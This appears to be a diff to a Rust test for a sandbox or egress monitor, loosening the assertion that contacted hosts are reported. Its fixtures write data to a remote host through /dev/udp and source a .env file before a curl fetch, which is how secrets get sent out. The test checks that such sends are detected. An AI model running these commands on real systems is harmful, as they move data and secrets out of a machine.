@@ -82,7 +82,11 @@ fn no_plain_way_of_sending_takes_a_secret_out() {
     }
     let mut client = hosts.serve(&[]);
     client.sh("echo words > /dev/udp/203.0.113.2/9999").done();
-    client.call("show_changes", json!({"since": "review"})).says("Hosts contacted: 203.0.113.2:9999");
+    let run = client.call("show_changes", json!({"since": "review"})).text;
+    assert!(
+        run.lines().any(|line| line.starts_with("Hosts contacted: ") && line.contains("203.0.113.2:9999")),
+        "{run}"
+    );
     allow(&hosts.scene, &[], "*.wide.test").unwrap();
     let fetch = |port| format!(". ./.env; curl -sS --noproxy '*' a.wide.test:{port}/page");
     client.sh(&fetch(80)).done().says("far-words");
